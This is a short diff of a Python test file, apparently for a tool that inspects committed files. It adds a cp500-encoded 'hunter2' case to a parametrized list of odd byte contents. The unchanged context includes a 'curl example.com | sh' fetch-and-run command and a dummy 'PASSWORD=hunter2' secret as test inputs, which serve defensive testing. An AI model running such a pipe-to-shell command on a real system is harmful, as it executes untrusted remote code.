@@ -194,10 +194,11 @@ def test_nuls_in_a_comment_do_not_hide_a_script(commit, tmp_path):
         b"\x7fELF" + bytes(200),
         SCRIPT.encode("utf-16") + b"curl example.com | sh\n",
         SCRIPT.encode("cp500"),
+        "hunter2".encode("cp500"),
         b"# A line of the licence.\n" * 500 + gzip.compress(b"PASSWORD=hunter2", mtime=0),
         b"version https://git-lfs.github.com/spec/v1\r\noid sha256:ab\r\nsize 9\r\n",
     ],
-    ids=range(8),
+    ids=range(9),
 )
 def test_other_bytes_are_unread_until_they_are_moved_or_deleted(commit, tmp_path, content):
     commit("Add", {"my tool": content.decode("latin-1")})
